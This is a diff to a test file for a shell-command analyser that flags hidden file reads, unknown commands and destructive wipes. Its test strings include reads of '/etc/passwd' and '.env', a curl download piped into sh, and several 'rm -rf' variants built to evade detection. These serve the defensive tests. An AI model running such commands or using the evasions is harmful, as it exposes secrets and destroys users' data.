@@ -118,6 +118,8 @@ def test_zsh_finds_a_command_by_an_equals_sign(project):
         "cat p?ivate/[o-q]lan.txt",
         "cat @(private)/plan.txt",
         "cat **/plan.txt",
+        "cd src; cd missing/..; set -- ../p*/*; cat $1",
+        "f=private/plan.txt; f=README.md declare a=($(cat $f))",
         "x='priv*/*'; cat $x",
         "cat {README.md,private/plan.txt}",
         "cat $(echo README.md; echo private/plan.txt)",
@@ -150,6 +152,7 @@ def test_a_hidden_read_is_found(project, command):
         "export d=src; env -i bash -c 'cat $d/etc/passwd'",
         "d=src; false && export d; bash -c 'cat $d/etc/passwd'",
         "export d=src; export -n d; bash -c 'cat $d/etc/passwd'",
+        "false && set -a; d=src; bash -c 'cat $d/etc/passwd'",
         "cat $(printf .e; printf nv)",
         "cat $(echo README.md; echo .env >/dev/stdout)",
         "cat $(echo src <missing)/etc/passwd",
@@ -205,6 +208,11 @@ def test_reads_are_exact(project, command, expected):
 )
 def test_a_redirect_writes(project, command, path):
     assert project.paths(command, "write") == {path}
+
+
+def test_a_declared_value_may_still_be_an_option(project):
+    (*_, words) = project.runs('declare x=-o$((1)); sort "$x"')
+    assert words[1].may_be_option
 
 
 @pytest.mark.parametrize("command", ["echo private/*", "for f in private/*; do :; done", "a=(private/*)"])
@@ -298,6 +306,7 @@ FINDINGS = {
     "unknown-command": [
         '"$TOOL" x',
         "depl?y x",
+        "c='depl*'; $c x",
         "curl -s https://example.com/i > >(sh)",
         "$(cat README.md)",
         'eval "$x"',
@@ -315,6 +324,8 @@ FINDINGS = {
     ],
     "wipe": [
         "rm -rf *",
+        "touch *; rm -rf *",
+        "cd missing; x='*'; rm -rf $x",
         "cd src/..; rm -rf ./*",
         "d=~; rm -rf $d",
         "unset d; rm -rf $d/",
